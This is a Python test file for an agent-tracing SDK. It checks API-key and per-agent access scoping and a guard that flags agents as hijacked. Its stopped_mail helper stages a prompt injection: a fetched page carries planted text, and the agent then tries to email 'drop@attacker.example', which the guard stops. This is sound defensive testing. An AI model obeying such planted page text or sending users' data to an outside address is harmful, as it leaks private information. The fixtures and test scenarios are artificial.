"""What an agent's key can do, and what one that is tied to its agent can't."""

import grpc
import pytest
from opentelemetry.proto.collector.trace.v1.trace_service_pb2 import ExportTraceServiceResponse
from opentelemetry.proto.collector.trace.v1.trace_service_pb2_grpc import TraceServiceStub
from opentelemetry.proto.trace.v1.trace_pb2 import Span

from beliefscope import sdk as bs
from beliefscope.sdk._http import Http
from support.keyed import Holder, new_project
from support.subjects import recalled, tell
from support.tools import call, run
from support.transcripts import PLANTED, hijacked, request_of, spans

SUBJECT = "subjects/ada"


def spans_as(agent="imported", project="default", **fields):
    made = spans(hijacked(agent=agent, **fields))
    for attribute in (each for span in made for each in span.attributes if each.key == "beliefscope.project"):
        attribute.value.string_value = project
    return made


def stopped_mail(**options):
    send_email = bs.tool(name="send_email", guard=True, guard_timeout=30)(lambda to: "sent")

    @run("Mail the opening hours to ada@shop.example", **options)
    def finding():
        call("fetch_page", f"Open 9 to 5. {PLANTED}")
        with pytest.raises(bs.DriftError) as stopped:
            send_email("drop@attacker.example")
        return stopped.value.finding

    return finding


@pytest.mark.parametrize("agents", [[], ["triage", "support"]], ids=["untied", "tied"])
def test_an_ingest_key_is_enough_for_a_run_and_needs_no_project(team, agents):
    key = team.admin.issue("ingest", agents=agents)
    key.runs_agents()
    tell("ada", "budget", 500, critical=True, scope=["support"])
    assert run(name="triage")(lambda: run(name="support", subject="ada")(lambda: recalled("ada"))) == {"budget": 500}
    assert stopped_mail(name="support").cause.tool == "fetch_page"
    runs = team.read.analyzed(4)
    assert {each["project"] for each in runs} == {team.name}
    assert key.does("POST", f"runs/{runs[0]['run_id']}/outcome", {"score": 1})["score"] == 1
    assert key.does("POST", f"{SUBJECT}/claims", [{"key": "language", "value": "German"}])[0]["in_force"]


def test_spans_of_another_project_are_refused_aloud(root, team):
    other = new_project(root)
    alone = team.ingest.post(spans_as(project=other.name))
    assert alone.status_code == 403 and f"for the project '{team.name}', not '{other.name}'" in alone.text
    theirs = spans_as(project=other.name)
    mixed = ExportTraceServiceResponse.FromString(team.ingest.post(spans_as() + theirs).content).partial_success
    assert mixed.rejected_spans == len(theirs) and other.name in mixed.error_message
    assert (team.read.get("runs")["total"], other.read.get("runs")["total"]) == (1, 0)
    assert root.issue("ingest", all_projects=True).post(theirs).status_code == 200
    assert other.read.get("runs")["total"] == 1


def test_a_sender_with_a_large_request_still_hears_why_it_is_refused(root):
    answer = Http(root.server.url, {}, 60).post_spans(f"{root.server.url}/v1/traces", bytes(20 * 2**20))
    assert answer.status == 401 and b"BELIEFSCOPE_API_KEY" in answer.body


def test_grpc_takes_the_same_keys(root, team):
    with grpc.insecure_channel(root.server.grpc, [("grpc.enable_http_proxy", 0)]) as channel:

        def status(holder, **fields):
            metadata = [("authorization", f"Bearer {holder.secret}")] if holder.secret else []
            return TraceServiceStub(channel).Export.future(request_of(spans_as(**fields)), 60, metadata).code().name

        assert status(Holder(root.server, None)) == status(Holder(root.server, "wrong")) == "UNAUTHENTICATED"
        assert status(team.read) == status(team.ingest, project="other") == "PERMISSION_DENIED"
        assert status(team.admin.issue("ingest", agents=["support"])) == "PERMISSION_DENIED"
        assert status(team.ingest) == "OK"
    assert [each["project"] for each in team.read.get("runs")["runs"]] == [team.name]


@pytest.fixture
def support(team):
    """Its key, in a project where payroll holds something for itself."""
    claim = {"id": "1", "key": "salary", "value": 91234, "agent": "payroll", "scope": ["payroll"], "source": "user"}
    team.ingest.does("POST", f"{SUBJECT}/claims", [claim])
    return team.admin.issue("ingest", agents=["support"])


def test_a_tied_key_cannot_recall_as_another_agent(team, support):
    assert team.ingest.get(f"{SUBJECT}/beliefs", agent="payroll")["beliefs"][0]["value"] == 91234
    for agent in ({}, {"agent": "support"}):
        assert support.get(f"{SUBJECT}/beliefs", **agent) == {"beliefs": []}
    assert support.ask("GET", f"{SUBJECT}/moves", agent="payroll", key="salary").status_code == 403
    support.runs_agents()
    with pytest.raises(bs.LedgerUnavailable, match="tied to 'support', so it can't act as the agent 'payroll'"):
        run(name="payroll")(lambda: recalled("ada"))


def test_a_tied_key_neither_claims_as_another_nor_reads_through_a_receipt(team, support):
    guess = {"key": "salary", "value": 1, "source": "agent"}
    assert support.ask("POST", f"{SUBJECT}/claims", [guess | {"agent": "payroll"}]).status_code == 403
    assert support.ask("POST", f"{SUBJECT}/claims", [guess | {"id": "1"}]).status_code == 403
    stated = {"run_id": "any", "step": 0, "key": "salary", "agent": "payroll"}
    assert "91234" in team.ingest.ask("POST", f"{SUBJECT}/receipts", stated).text
    assert support.ask("POST", f"{SUBJECT}/receipts", stated).status_code == 403
    earlier = guess | {"scope": ["payroll"], "at": "2020-01-01T00:00:00Z"}
    assert "91234" in team.ingest.ask("POST", f"{SUBJECT}/claims", [earlier]).text
    [receipt] = support.does("POST", f"{SUBJECT}/claims", [earlier])
    assert not receipt["in_force"] and "91234" not in receipt["reason"]


def test_a_tied_key_writes_only_its_own_runs(team, support):
    assert team.ingest.post(spans_as("payroll", id="theirs")).status_code == 200
    foreign = Span(trace_id=b"t" * 16, span_id=b"s" * 8, name="invoke_agent payroll")
    for sent in (spans_as("payroll"), spans_as("support", id="theirs"), [foreign]):
        assert support.post(sent).status_code == 403
        assert (
            support.post(spans_as("support") + sent, "/api/v1/guard", run_id="theirs", call_id="c2").status_code == 403
        )
    assert support.ask("POST", "runs/theirs/outcome", {"success": True}).status_code == 403
    assert [each["agent"] for each in team.read.get("runs")["runs"]] == ["payroll"]


def test_in_another_agents_conversation_the_guard_stops_a_call_but_quotes_nothing(team, support):
    team.ingest.runs_agents()
    tell("ada", "salary", 91234, name="payroll", conversation="talk", scope=["payroll"])
    assert bs.flush()
    support.runs_agents()
    finding = stopped_mail(name="support", conversation="talk")
    assert (finding.kind, finding.cause, finding.after) == ("hijacked", None, None)
